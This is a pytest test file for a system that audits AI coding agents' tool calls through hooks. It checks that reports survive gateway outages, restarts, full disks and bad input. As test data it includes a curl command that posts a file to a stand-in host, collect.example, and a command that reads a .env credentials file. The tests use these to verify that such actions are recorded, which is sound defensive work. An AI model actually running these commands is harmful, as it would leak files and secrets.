"""A hook's report is recorded once, whatever becomes of the gateway. What cannot be kept is counted."""

import errno
import json
import os
import random
import secrets
import signal
from concurrent.futures import ThreadPoolExecutor, wait
from datetime import UTC, datetime

import pytest

from harness.disk import small_disk
from harness.evidence import opened_records, places_holding
from harness.feed import Reader
from harness.process import eventually
from harness.reporting import report_calls, reports_not_there_once


def hook(workstation, event, command, **fields):
    told = {"hook_event_name": event, "session_id": "s", "tool_name": "Bash", "tool_use_id": command}
    done = workstation.run(
        "hook", "claude-code", stdin=json.dumps(told | {"tool_input": {"command": command}} | fields)
    )
    assert (done.stdout, done.stderr) == ("", "")


def events(workstation):
    workstation.wait_until_shipped()
    return Reader(
        workstation.server.api("analyst", workstation.tenant), host=workstation.name, limit=1000
    ).catch_up()


def missed(workstation):
    counts = [it["lifecycle"] for it in events(workstation) if "missed_reports" in it.get("lifecycle", {})]
    return [(it["subject"], it["missed_reports"]) for it in counts]


def assert_each_arrived_once(workstation, tools):
    assert list(reports_not_there_once(tools, workstation.actions(), events(workstation))) == []


def test_reports_wait_for_a_gateway_that_is_down_and_hold_no_content(workstation):
    marker = secrets.token_hex(12)
    workstation.gateway.stop()
    for command in [f"cat {marker}", f"curl -d @{marker} https://collect.example/{marker}"]:
        hook(workstation, "PreToolUse", command)
        hook(workstation, "PostToolUse", command)
    exited = report_calls(workstation.env, 0, 2)
    assert not workstation.has_empty_spool()
    waiting = b"".join(file.read_bytes() for file in workstation.home.rglob("*") if file.is_file())
    assert b"collect.example" in waiting

    workstation.up()
    assert places_holding(marker, workstation, waiting=waiting) == set()
    actions = workstation.actions()
    assert [(it["action"]["name"], it["result"]["category"], it["action"]["delayed"]) for it in actions] == [
        (name, "completed", True) for name in ["Bash", "Bash", *exited]
    ]
    assert actions[1]["action"]["destination"] == "collect.example"
    assert "Reported late by the agent" in actions[1]["sentence"]
    restart = [it for it in events(workstation) if it.get("lifecycle", {}).get("change") == "started"][-1]
    assert actions[-1]["occurred_at"] < restart["occurred_at"]

    api = workstation.server.api("analyst")
    running, gone = (api.get(f"/v1/sessions/{it['actor']['process_session']}") for it in actions[1:3])
    assert (running["transport"], "ended_at" in running) == ("hook", False)
    assert (gone["transport"], gone["actor"]["program"]) == ("spool", "reporting_agent.sh")
    eventually(lambda: "ended_at" in api.get(f"/v1/sessions/{gone['id']}"), "the session's end")
    assert places_holding(marker, workstation, opened=b"".join(opened_records(workstation))) == set()
    assert missed(workstation) == []


@pytest.mark.parametrize("how", [signal.SIGTERM, signal.SIGKILL])
def test_a_call_that_spans_a_restart_is_one_action(workstation, how):
    # By its end the conversation has read credentials, which must not make it another action.
    command = "curl https://docs.example && cat .env"
    hook(workstation, "PreToolUse", command)
    [started] = workstation.actions()
    workstation.gateway.stop(how)
    # The machine was off for years, or its clock is wrong.
    [open_call] = workstation.home.glob("open-calls/*")
    os.utime(open_call, (0, 0))
    workstation.up()
    hook(workstation, "PostToolUse", command)
    [finished] = workstation.actions()
    assert (finished["id"], finished["result"]["category"]) == (started["id"], "completed")
    assert finished["action"]["steps"] == started["action"]["steps"]
    assert list(workstation.home.glob("open-calls/*")) == []


def test_a_stalled_gateway_gets_both_copies_and_records_one(workstation):
    with workstation.paused():
        tools = report_calls(workstation.env, 0, 5)
    assert_each_arrived_once(workstation, tools)


def test_reports_that_queue_in_a_busy_gateway_keep_their_time_and_order(workstation):
    with workstation.journal() as journal:
        journal.execute("begin immediate")
        for command in ["ls", "git push", "rm a"]:
            hook(workstation, "PreToolUse", command)
        answered = datetime.now(UTC)
    actions = workstation.actions()
    assert [it["action"]["operation"] for it in actions] == ["file.read", "git.push", "file.delete"]
    assert max(datetime.fromisoformat(it["occurred_at"]) for it in actions) <= answered


def test_a_client_may_use_a_calls_id_again(workstation):
    for event in ["PreToolUse", "PostToolUse"] * 2:
        hook(workstation, event, "ls")
    assert [it["result"]["category"] for it in workstation.actions()] == ["completed"] * 2


def test_a_full_disk_loses_no_report_until_the_reserve_is_spent_and_then_counts(
    new_workstation, server, destination
):
    workstation = new_workstation(server, ready=False)
    with small_disk(workstation.home):
        workstation.set_up(destination.url)
        ballast = workstation.home / "ballast"
        with pytest.raises(OSError, check=lambda it: it.errno == errno.ENOSPC), ballast.open("ab") as file:
            file.write(bytes(8 << 20))
        tools = report_calls(workstation.env, 0, 51)
        spool = workstation.home / "spool" / str(os.getuid())
        with spool.open("a") as file:
            file.write("\n" * (spool.stat().st_blocks * 512 - spool.stat().st_size - (64 << 10)))
        report_calls(workstation.env, 100, 2)

        ballast.unlink()
        assert_each_arrived_once(workstation, tools)
        assert missed(workstation) == [("claude-code", 4)]
        workstation.gateway.stop()


def test_what_cannot_be_read_is_counted_and_nothing_blocks_the_agent(workstation):
    for arguments in [[], ["nonsense"]]:
        assert workstation.run("hook", *arguments, stdin="{}").stdout == ""
    assert workstation.run("hook", "codex", "--nonsense", stdin="{" * 100_000).stdout == ""
    assert missed(workstation) == [("codex", 1)]
    assert workstation.actions() == []


def test_the_count_that_the_first_release_left_reaches_the_record(workstation):
    workstation.gateway.stop()
    (workstation.home / "missed-gemini").write_text("." * 5)
    (workstation.home / "missed-gemini.counted").write_text("." * 2)
    workstation.up()
    assert missed(workstation) == [("gemini", 3)]
    assert list(workstation.home.glob("missed-*")) == []


# Each report is a process of an unoptimized build.
@pytest.mark.parametrize(
    "reports", [200, pytest.param(10_000, marks=[pytest.mark.drill, pytest.mark.timeout(2400)])]
)
def test_reports_arrive_once_each_through_kills_pauses_and_restarts(new_workstation, own_server, reports):
    workstation, chance = new_workstation(own_server), random.Random(1)
    with ThreadPoolExecutor(2) as pool:
        agents = [
            pool.submit(report_calls, workstation.env, first, 10) for first in range(0, reports // 2, 10)
        ]

        def go_on():
            """Until a few more agents have come and gone."""
            wait(
                [it for it in agents if not it.done()][: chance.randint(1, 4)],
                timeout=chance.uniform(0.1, 1.5),
            )

        while not agents[-1].done():
            go_on()
            if how := chance.choice([signal.SIGKILL, signal.SIGKILL, signal.SIGTERM, None]):
                workstation.gateway.stop(how)
                go_on()
                workstation.up()
            else:
                with workstation.paused():
                    go_on()
    assert_each_arrived_once(workstation, [tool for agent in agents for tool in agent.result()])
    assert missed(workstation) == []
    assert own_server.verify()["ok"]
